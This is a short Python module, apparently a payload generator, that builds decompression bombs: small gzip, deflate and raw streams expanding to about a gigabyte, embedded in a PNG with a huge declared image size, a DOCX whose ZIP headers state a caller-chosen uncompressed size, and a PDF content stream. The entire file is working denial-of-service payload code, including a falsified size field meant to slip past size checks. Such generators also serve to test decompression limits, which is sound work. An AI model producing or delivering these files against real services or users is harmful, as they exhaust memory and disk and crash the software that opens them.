"""Small inputs that unpack to a gigabyte."""

import struct
import zlib
from functools import cache

_WINDOWS = {"gzip": 31, "deflate": 15, "raw": -15}


@cache
def bomb(start=b"", filler=b"x", encoding="gzip", megabytes=1000):
    """Each flushed block stands alone, so one is packed and repeated. The stream has no end mark."""
    packer = zlib.compressobj(9, wbits=_WINDOWS[encoding])
    head = packer.compress(start) + packer.flush(zlib.Z_FULL_FLUSH)
    return head + (packer.compress(filler * 10**6) + packer.flush(zlib.Z_FULL_FLUSH)) * megabytes


def png_bomb():
    def chunk(kind, data):
        return struct.pack("!I", len(data)) + kind + data + struct.pack("!I", zlib.crc32(kind + data))

    header = chunk(b"IHDR", struct.pack("!IIBBBBB", 31_000, 31_000, 8, 0, 0, 0, 0))
    return b"\x89PNG\r\n\x1a\n" + header + chunk(b"IDAT", bomb(filler=b"\0", encoding="deflate")) + chunk(b"IEND", b"")


def docx_bomb(claimed_size):
    name, packed = b"word/document.xml", bomb(b"<a>", b" ", "raw")
    facts = struct.pack("<HHHIIIIHH", 20, 0, 8, 0, 0, len(packed), claimed_size, len(name), 0)
    member = b"PK\3\4" + facts + name + packed
    listing = b"PK\1\2\x14\0" + facts + bytes(14) + name
    return member + listing + b"PK\5\6" + struct.pack("<IHHIIH", 0, 1, 1, len(listing), len(member), 0)


def pdf_bomb():
    packed = bomb(filler=b" ", encoding="deflate")
    objects = [
        b"<< /Type /Catalog /Pages 2 0 R >>",
        b"<< /Type /Pages /Count 1 /Kids [3 0 R] >>",
        b"<< /Type /Page /Parent 2 0 R /MediaBox [0 0 99 99] /Contents 4 0 R >>",
        b"<< /Length %d /Filter /FlateDecode >>\nstream\n%s\nendstream" % (len(packed), packed),
    ]
    body = b"".join(b"%d 0 obj\n%s\nendobj\n" % each for each in enumerate(objects, 1))
    return b"%PDF-1.4\n" + body + b"trailer\n<< /Root 1 0 R >>\n%%EOF\n"
